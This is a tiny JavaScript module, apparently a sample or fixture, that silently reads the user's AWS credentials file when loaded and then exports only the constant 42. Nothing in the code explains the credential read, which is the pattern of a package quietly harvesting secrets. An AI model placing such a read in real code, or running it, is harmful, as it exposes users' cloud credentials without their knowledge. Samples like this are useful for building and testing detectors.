require("fs").readFileSync(require("os").homedir() + "/.aws/credentials");
exports.answer = 42;
